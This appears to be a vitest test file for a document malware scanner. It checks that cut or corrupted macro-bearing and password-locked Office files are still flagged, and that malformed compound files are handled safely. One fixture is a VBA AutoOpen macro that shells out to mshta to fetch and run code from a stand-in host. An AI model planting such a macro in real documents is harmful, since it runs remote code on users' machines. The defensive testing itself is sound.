import fc from "fast-check";
import { describe, expect, it } from "vitest";
import { openCompound } from "../../../src/analysis/containers/compound.ts";
import { analyse, payload } from "../../support/analyse.ts";
import { aesOdf, agile, cryptoApi, lockedDoc, lockedPpt, lockedXls, oldRc4 } from "./locked-samples.ts";
import { compound, doc, sheet, vbaStreams } from "./samples.ts";
import { WRAPPINGS } from "./wrappings.ts";

const RUNS = { seed: 20_261_221, numRuns: 25 };
const MACRO = 'Sub AutoOpen()\nShell "mshta https://example.test/a"\nEnd Sub';
const SAMPLES = Object.entries({
  ...WRAPPINGS,
  VBA: doc(vbaStreams({ A: MACRO }, { folder: "Macros/" })),
  "locked OOXML": agile("infected"),
  "locked Word": lockedDoc(oldRc4("infected")),
  "locked Excel": lockedXls(cryptoApi("infected")),
  "locked PowerPoint": lockedPpt(cryptoApi("infected")),
  "locked OpenDocument": aesOdf("infected"),
}).map(([name, bytes]) => [name, Buffer.from(bytes)]);

describe("damaged documents", () => {
  it.each(SAMPLES)("%s is never undetected when cut", async (_, bytes) => {
    // Before the end of its root tag, XML is only text.
    const shortest = bytes[0] === 0x3c ? 128 : 16;
    const property = fc.asyncProperty(
      fc.noBias(fc.integer({ min: shortest, max: bytes.length - 1 })),
      async (length) => {
        expect((await analyse(bytes.subarray(0, length))).verdict).not.toBe("undetected");
      },
    );
    await fc.assert(property, RUNS);
  });

  it.each(SAMPLES)("%s ends with a report, and no fault of the reader's own, when corrupted", async (_, bytes) => {
    const change = fc.tuple(fc.noBias(fc.nat(bytes.length - 1)), fc.nat(255));
    const property = fc.asyncProperty(
      fc.array(change, { minLength: 1, maxLength: 30, size: "max" }),
      async (changes) => {
        const damaged = Buffer.from(bytes);
        for (const [at, value] of changes) damaged[at] = value;
        const { unscanned } = await analyse(damaged);
        expect(JSON.stringify(unscanned)).not.toMatch(
          /Cannot read prop|is not a function|not iterable|call stack|"timeout"/,
        );
      },
    );
    await fc.assert(property, RUNS);
  });

  it("reports a workbook that ends inside a sheet", async () => {
    expect((await analyse(compound({ Workbook: sheet(5).subarray(0, -4) }))).verdict).toBe("incomplete");
  });
});

describe("compound files", () => {
  const entryOf = (bytes, name) => bytes.indexOf(Buffer.from(name, "utf16le"));

  it("refuses a chain that runs in a circle", () => {
    const bytes = compound({ Large: Buffer.alloc(5000) });
    const first = bytes.readUInt32LE(entryOf(bytes, "Large") + 116);
    bytes.writeUInt32LE(first, 512 * (bytes.readUInt32LE(76) + 1) + 4 * first);
    expect(() => openCompound(bytes).stream("large").read()).toThrow("circle");
  });

  it("refuses a directory that runs in a circle", () => {
    const bytes = compound({ Notes: "a" });
    bytes.writeUInt32LE(1, entryOf(bytes, "Notes") + 68);
    expect(() => openCompound(bytes)).toThrow("circle");
  });

  it("reads a stream that the directory does not link to", async () => {
    const bytes = compound({ Notes: payload });
    bytes.writeInt32LE(-1, entryOf(bytes, "Root Entry") + 76);
    expect((await analyse(bytes)).findings).toMatchObject([{ path: "[unlinked]/Notes" }]);
  });

  it("reads a file whose sector table outgrows the header", () => {
    const large = Buffer.alloc(8_000_000, "0123456");
    expect(
      openCompound(compound({ Large: large }))
        .stream("Large")
        .read()
        .equals(large),
    ).toBe(true);
  });
});
